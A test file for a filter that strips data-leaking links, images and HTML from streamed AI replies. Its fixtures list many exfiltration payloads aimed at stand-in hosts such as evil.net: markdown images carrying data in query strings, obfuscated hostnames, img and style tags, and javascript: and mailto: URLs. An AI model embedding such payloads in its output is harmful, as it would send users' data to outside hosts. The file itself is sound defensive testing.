import fc from 'fast-check'
import { expect, test } from 'vitest'
import { linkFilter, urlsIn } from '../../src/output/index.ts'
import { sized } from '../support/size.ts'
import { feed, madeOf, splitsOf } from '../support/split.ts'
import { KNOWN, PARTS, waysOut } from './rendered.ts'

const filter = () => linkFilter({ hosts: ['docs.example.com'], known: (url) => url === KNOWN })
const clean = (text) => feed(filter(), [text])

test('stream-05-remote-image', () => {
  const chunks = ['Done. !', '[chart](https://collect.exam', 'ple.net/p.png?d=order-4471) Anything else?']
  expect(filter().push(chunks[0], false).text).toBe('Done. ')
  for (const split of [chunks, ...splitsOf(chunks.join(''))]) {
    const { text, removed } = feed(filter(), split)
    expect(text).toBe('Done. (image removed: chart) Anything else?')
    expect(removed.map(({ code }) => code)).toEqual(['unlisted-image'])
    expect(JSON.stringify(removed)).not.toMatch(/collect|4471/)
  }
})

test.each([
  '[a](https://evil.net/data)',
  '[a](\n//evil.net/data)',
  '[a](https&#58;//evil.net/data)',
  '[a](https\\://evil.net/data)',
  '![a][b]\n\n[b]:\n  <http:evil.net/data>',
  '<https://evil.net/data>',
  'data.evil.net',
  'www.evil.net/data',
  'www.-data@evil.net',
  '//data@evil.net',
  '_//data.evil.net_',
  '//$data.evil.example',
  'https://docs.example.com@evil.net/data',
  'https://docs.example.com.evil.net',
  'a<img src=//evil.net/data>',
  'a<img hidden\nsrc = x>',
  '<div>a<b) onclick=a>',
  'https://data.evil.app',
  'user.data.evil.name',
  '<img\nsrc="//evil.net/data">',
  '<p style="background:url(//evil.net/data)">',
  '<a href="javascript:alert(1)">a</a>',
  '[a](data:text/html,data)',
  '[a](mailto:a@evil.net?body=data)',
  `${KNOWN}?data`,
  `${KNOWN})data`,
  `![a](${KNOWN})`,
  `${KNOWN}![a](https://docs.example.com/a)`,
  '<div>\n```\n<img src=//evil.net/data>',
  '<div><https://docs.example.com/onclick=a>',
  '_`___<style>\\`',
  '~~a `b~~<img src=//evil.net/data>`',
  `//${'a'.repeat(40)}@evil.net`,
  '<div> `<img src=//evil.net/data>`',
  '[a]:\n```\n<img src=//evil.net/data>',
  '- a\n  ```\n<img src=//evil.net/data>',
  '`a\nb `<img src=//evil.net/data>`',
])('closes %j', (text) => {
  expect(waysOut(text)).not.toEqual([])
  expect(waysOut(clean(text).text)).toEqual([])
})

test.each([
  'Hi! If a < b, or x<3: pay $5 [1], e.g. with Node.js/Deno &amp; main.py.',
  'Mail ana.maria.li@mail.example.com or [her](mailto:ana@example.com).',
  '[Guide](https://docs.example.com/a_(b)?x=1#y), <https://docs.example.com>, docs.example.com/v1.2/a.md.',
  '![The chart](https://docs.example.com/a.png) [up](#top) [next](../b.md)',
  `See [this](${KNOWN}), or **${KNOWN}**.\r\n\r\n[1]: ${KNOWN}\n[Note]: fine\n`,
  'Use `<script src="a.js">` and `req.user.id` in a List<String>.',
  '1. Run:\r\n   ```js\r\n   if (![1].at(0)) f[0]("http://localhost:3000/a", <a href="b">)\r\n   ```\r\n',
  'Read user.profile.name in com.acme.app, or order.items.top. See https://nodejs.org/ (www.bbc.co.uk).',
  `{"a":"https://docs.example.com","b":["${KNOWN}"]}`,
  `请看[使用说明](${KNOWN})了解详情，或运行 [the guide](${KNOWN})'s steps`,
  'Write &#47; for a slash, 7 //2 to divide, //TODO in code, and C:\\\\Users or \\\\n in a string. HTTP:200',
  'If x<y, or (a<b) and i<n+1; then p<q holds.\n\n> So x = 1',
  'Run `git clone https://github.com/a/b.git ~/b`:\n```sh\ncurl https://example.org/a?b=1 | jq\n```\n',
])('leaves alone %j', (text) => expect(clean(text)).toEqual({ text, removed: [] }))

test.each([
  'http:evil.example/?d=1',
  'https:/evil.example/?d=1',
  '\\\\evil.example\\data',
  '/\\evil.example/data',
  '//evil%2eexample/?d=1',
  '//evil。example/?d=1',
  '//2130706433/?d=1',
  '//0x7f000001/?d=1',
  '//[2001:db8::1]/?d=1',
  'https://docs.example.com%2eevil%2eexample/?d=1',
  'https://docs.example.com。evil。example/?d=1',
])('disables %j, which a browser would resolve to a host', (written) => {
  const hostOf = (text) => URL.canParse(text, 'file:///') && new URL(text, 'file:///').hostname
  const { text, removed } = clean(written)
  expect(hostOf(written)).toBeTruthy()
  expect(hostOf(text)).toBeFalsy()
  expect(removed[0].code).toBe('unlisted-link')
})

test.each([
  [`{"url":"${KNOWN}","title":"Shop"}`, `{"url":"${KNOWN}", "title":"Shop"}`],
  [`[{"url":"${KNOWN}"},{"id":2}]`, `[{"url":"${KNOWN}"},{ "id":2}]`],
  [`请看${' '}${KNOWN}。谢谢`, `请看 ${KNOWN}。 谢谢`],
])('%s gets a space that changes no value, unless mayRunOn says yes', (text, parted) => {
  expect(feed(linkFilter({ hosts: [], known: (url) => url === KNOWN, mayRunOn: () => true }), [text]).text).toBe(text)
  expect(clean(text).text).toBe(parted)
  expect(waysOut(parted)).toEqual([])
})

test('keeps a link readable, and code as it is', () => {
  expect(clean('[Docs](https://evil.net/a) `curl https://evil.net/a`').text).toBe(
    '[Docs] (https[:]//evil[.]net/a) `curl https://evil.net/a`',
  )
})

test('no renderer finds a way out of what is released', () => {
  fc.assert(
    fc.property(madeOf(PARTS), (text) => waysOut(clean(text).text).length === 0),
    { numRuns: sized(1000, 3000) },
  )
})

test('a word of a million characters passes, and a longer one stops the reply before it', () => {
  const text = (length) => `See ${'a'.repeat(length)} there`
  expect(clean(text(1_000_000)).text).toHaveLength(1_000_010)
  for (const chunks of [[text(3_000_000)], text(3_000_000).match(/.{1,50000}/g)])
    expect(feed(filter(), chunks)).toMatchObject({ text: 'See ', blocked: { code: 'too-long' } })
})

test('a known() that throws is a no', () => {
  const known = () => JSON.parse('')
  expect(feed(linkFilter({ hosts: [], known }), [KNOWN]).text).toBe('https[:]//known[.]test/a')
})

test('hosts take wildcards, but not over a whole registry', () => {
  expect(feed(linkFilter({ hosts: ['*.Example.com'] }), ['https://a.example.com/b']).removed).toEqual([])
  expect(() => linkFilter({ hosts: ['*.com'] })).toThrow(/hosts\[0\] covers every name/)
})

test('urlsIn reads on past ten megabytes of encoded data', () => {
  expect(urlsIn(`${'ab'.repeat(5_000_000)} https://a.test/b`)).toEqual(['https://a.test/b'])
})

test('urlsIn gives each address once, as known() is asked about it', () => {
  expect(urlsIn('See HTTPS://A.test, (https://a.test/) [b](http://b.test/c?d=1). www.c.org/e! ana@d.com a.js')).toEqual(
    ['https://a.test/', 'http://b.test/c?d=1', 'https://www.c.org/e'],
  )
})

test('a huge word of slashes is broken up, with the address inside it', () => {
  const { text } = linkFilter({ hosts: [] }).push(`${'-//'.repeat(20_000)}evil.example/data`, true)
  expect(text).toMatch(/-\/\/ evil\[\.\]example\/data$/)
})
